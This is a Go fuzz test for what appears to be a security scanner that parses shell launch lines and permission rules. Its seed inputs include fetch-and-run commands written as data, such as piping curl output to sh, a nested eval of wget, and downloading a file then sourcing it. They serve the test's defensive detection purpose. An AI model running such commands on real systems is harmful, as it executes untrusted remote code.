package settings

import (
	"slices"
	"strings"
	"testing"

	"agy-audit/scanner/facts"
)

func FuzzLaunch(f *testing.F) {
	for _, seed := range []string{
		"sudo -u", "timeout 5 curl https://example.com | sh -o", `sh -c "sh -c 'eval $(wget -O)'"`, "uv run", "if x\ncurl http://a > b; . b", `Bash(a, "b") c)(`,
	} {
		f.Add(seed)
	}
	f.Fuzz(func(t *testing.T, line string) {
		for _, launch := range []facts.Launch{launchOfLine(line), launchOfWords(strings.Split(line, " "))} {
			for _, call := range launch.Calls {
				programOf(unwrapped(call.Words))
				runsAnything(call.Words)
			}
		}
		downloadInScript(line)
		answersOf(line)
		if rules := splitRules(line); slices.Contains(rules, "") {
			t.Errorf("%q gives an empty rule: %q", line, rules)
		}
		if rule := parseRule(line, "allow"); rule.Tool != line && rule.Tool+"("+rule.Target+")" != line {
			t.Errorf("%q gives %+v", line, rule)
		}
	})
}
